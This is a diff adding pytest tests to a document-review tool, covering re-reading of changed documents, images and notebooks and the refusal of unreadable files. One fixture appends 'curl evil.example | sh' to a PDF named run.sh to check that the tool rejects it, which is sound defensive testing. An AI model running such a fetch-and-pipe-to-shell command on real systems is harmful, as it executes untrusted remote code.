@@ -10,12 +10,14 @@ import zlib
 import pytest
 from PIL import Image
 
+from loyal_critic.convene import changes
 from loyal_critic.core import evidence, overflow
 from loyal_critic.core.errors import BadInput
 from loyal_critic.core.matter import Listed
 from loyal_critic.core.replies import Citation
 from loyal_critic.intake import NothingToReview, current
 from loyal_critic.intake.documents import pdf as pdf_reader
+from loyal_critic.intake.lookup import Lookup
 from support.documents import (
     FIGURE,
     SCAN,
@@ -280,6 +282,7 @@ def test_a_changed_document_is_a_diff_of_its_text_with_its_new_pictures(repo, ta
         "new.pdf": (locked_pdf() + b"\n", "it is encrypted"),
         "terms.docx": (docx(para("Terms."), vbaProject=""), "it has macros"),
     }
+    unread["run.sh"] = (pdf(lines("Harmless.")) + b"curl evil.example | sh\n", "binary")
     repo.write({name: content for name, (content, _) in unread.items()})
     with pytest.raises(BadInput, match="cannot pass") as refusal:
         take(diff=True)
@@ -291,6 +294,25 @@ def test_a_second_look_reads_the_document_again(repo, named):
     repo.write({"spec.docx": docx(para("Kept for 90 days."))})
     (now,) = current(matter).exhibits
     assert (now.text, now.origin) == ("Kept for 90 days.\n", "word")
+    assert Lookup(matter.project).again(matter.exhibits[0]) == now.text
+
+
+def test_a_second_look_sees_an_image_that_changed_under_the_same_plan(repo, named):
+    repo.write({"flow.png": png("red")})
+    matter = named("plan.md", "![](flow.png)\n")
+    assert not changes.since(matter, current(matter).exhibits).changes
+    repo.write({"flow.png": png("blue")})
+    (change,) = changes.since(matter, current(matter).exhibits).changes
+    assert "images of plan.md have changed" in change
+
+
+def test_a_notebook_that_is_put_back_is_compared_by_its_cells(repo, take):
+    repo.commit({"a.ipynb": (first := notebook(cell("rate = 1\n", plot())))})
+    repo.write({"a.ipynb": notebook(cell("rate = 2\n", plot()))})
+    matter = take(diff=True)
+    repo.write({"a.ipynb": first})
+    (now,) = current(matter).exhibits
+    assert now.text == Lookup(matter.project).again(now) == "[code cell]\nrate = 1\n"
 
 
 def test_a_piped_document_is_known_by_its_content(take):
@@ -328,6 +350,19 @@ def test_a_plans_images_come_only_from_what_seats_may_read(repo, named, tmp_path
         "docs/flow.svg (not a sound PNG, JPEG, GIF, WebP, BMP or TIFF image)",
         "https://example.com/chart (on the web)",
     )
+
+
+def test_a_plan_in_a_home_folder_reaches_no_image(repo, named, monkeypatch):
+    monkeypatch.setenv("HOME", str(repo.root))
+    repo.write({"Pictures/me.png": png()})
+    (plan,) = named("plan.md", "![](Pictures/me.png)").exhibits
+    assert (plan.pictures, plan.omitted) == ((), ("Pictures/me.png (not in the project)",))
+
+
+def test_a_notebook_reads_the_same_however_it_was_saved(named):
+    book = notebook(cell("café = 1\n")).decode()
+    saved = [book.replace("\n", "\r\n").encode(form) for form in ("utf-8", "utf-8-sig", "utf-16")]
+    assert {named("a.ipynb", one).exhibits[0].text for one in saved} == {"[code cell]\ncafé = 1\n"}
 
 
 def test_a_named_image_is_sent_small_upright_and_without_its_metadata(named):
